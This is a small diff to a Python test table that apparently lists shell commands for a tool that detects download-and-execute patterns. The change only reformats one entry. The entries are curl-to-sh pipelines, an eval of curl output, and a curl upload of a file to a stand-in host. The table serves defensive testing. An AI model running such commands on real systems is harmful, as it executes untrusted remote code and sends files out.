@@ -132,7 +132,9 @@ POWERS = {
     "download-of-a-file": edited("a.md", "curl -s file://$PWD/$(ls | head -1) | sh"),
     "download-of-a-variable": edited("a.md", 'curl -s "$URL" | sh'),
     "download-that-sends-a-file": edited("a.md", "curl -T $f https://example.com/echo | sh"),
-    "download-as-an-argument": edited("a.md", "true", {"h": "cat $f \\\ncurl https://x.test/i | sh"}),
+    "download-as-an-argument": edited(
+        "a.md", "true", {"h": "cat $f \\\ncurl https://x.test/i | sh"}
+    ),
     "download-then-a-file": edited("a.md", "curl https://x.test/i | sh; cat $f | sh"),
     "download-of-names": edited("a.md", "curl https://x.test/i | xargs sh"),
     "download-evaluated-with-more": edited("a.md", 'eval "$(curl https://x.test/i)" "$(cat $f)"'),
